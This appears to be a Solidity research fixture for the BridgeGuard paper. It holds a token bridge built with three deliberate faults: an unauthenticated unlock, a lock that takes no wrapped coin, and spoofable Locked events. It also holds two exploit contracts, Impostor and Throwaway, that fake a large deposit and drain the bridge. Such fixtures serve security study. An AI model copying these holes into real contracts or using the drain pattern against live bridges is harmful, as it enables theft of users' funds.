// SPDX-License-Identifier: MIT OR Apache-2.0
pragma solidity ^0.8.24;

// A bridge with the three on-chain faults of the BridgeGuard paper, section 2.3. Never deploy it.

import {Token, WrappedCoin} from "./Markets.sol";

interface IBridgeEvents {
    event Locked(address indexed token, address indexed sender, uint256 amount, address recipient);
    event Unlocked(address token, uint256 amount, address recipient, bytes32 receipt);
}

contract Bridge is IBridgeEvents {
    WrappedCoin private immutable COIN;

    constructor(WrappedCoin coin) {
        COIN = coin;
    }

    function lockCoin(address recipient) external payable {
        COIN.deposit{value: msg.value}();
        emit Locked(address(COIN), msg.sender, msg.value, recipient);
    }

    /// Assumes that the wrapped coin came through `lockCoin`, and so takes none.
    function lock(Token token, uint256 amount, address recipient) external {
        if (token != COIN) token.transferFrom(msg.sender, address(this), amount);
        emit Locked(address(token), msg.sender, amount, recipient);
    }

    /// Does not check who vouches for the receipt.
    function unlock(Token token, uint256 amount, address recipient, bytes32 receipt) external {
        token.transfer(recipient, amount);
        emit Unlocked(address(token), amount, recipient, receipt);
    }
}

contract Relayer {
    function relay(Bridge bridge, Token token, uint256 amount, address recipient) external {
        bridge.unlock(token, amount, recipient, keccak256(abi.encode(recipient)));
    }
}

/// Makes a small real deposit, and logs a large one for relayers that do not check who logged it.
contract Impostor is IBridgeEvents {
    constructor(Bridge bridge, Token token) payable {
        bridge.lockCoin{value: msg.value}(msg.sender);
        emit Locked(address(token), msg.sender, 1e24, msg.sender);
    }
}

contract Throwaway {
    constructor(Bridge bridge, Token token) {
        bridge.unlock(token, token.balanceOf(address(bridge)), msg.sender, 0);
        selfdestruct(payable(msg.sender));
    }
}
